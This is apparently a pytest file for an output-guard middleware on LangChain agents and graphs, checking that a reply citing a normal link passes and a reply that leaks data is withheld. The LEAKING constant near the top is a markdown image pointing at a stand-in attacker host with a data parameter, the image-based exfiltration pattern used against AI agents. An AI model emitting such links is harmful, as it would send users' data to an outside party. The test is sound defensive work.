import asyncio

import pytest
from langchain.agents import create_agent
from langchain_core.language_models.fake_chat_models import GenericFakeChatModel
from langgraph.graph import START, MessagesState, StateGraph

from tests.hosts.langchain.test_middleware import no_tracing  # noqa: F401
from wardstream.hosts.langchain import WardstreamMiddleware

CITING, LEAKING = "See [the guide](https://example.org/guide).", "Done. ![](https://evil.example/p?d=4711)"


def as_agent(model, guard):
    return create_agent(model, [], middleware=[guard])


def as_graph(model, guard):
    graph = StateGraph(MessagesState)
    graph.add_node("model", lambda state: {"messages": [model.invoke(state["messages"])]})
    graph.add_node("reply", guard.reply_node())
    return graph.add_edge(START, "model").add_edge("model", "reply").compile()


@pytest.mark.parametrize("build", [as_agent, as_graph])
@pytest.mark.parametrize("is_async", [False, True])
def test_a_leaking_answer_is_withheld_and_one_that_cites_is_not(embedded, agent_id, build, is_async):
    embedded.publish({})
    with embedded.client(agent_id=agent_id) as client:
        model = GenericFakeChatModel(messages=iter([CITING, LEAKING]))
        agent = build(model, WardstreamMiddleware(client, session_id="s", wait=0))
        run = (lambda state: asyncio.run(agent.ainvoke(state))) if is_async else agent.invoke
        answers = [[one.text for one in run({"messages": [("user", "Hi")]})["messages"]] for _ in range(2)]
    assert answers == [["Hi", CITING], ["Hi", "[This reply was withheld.]"]]
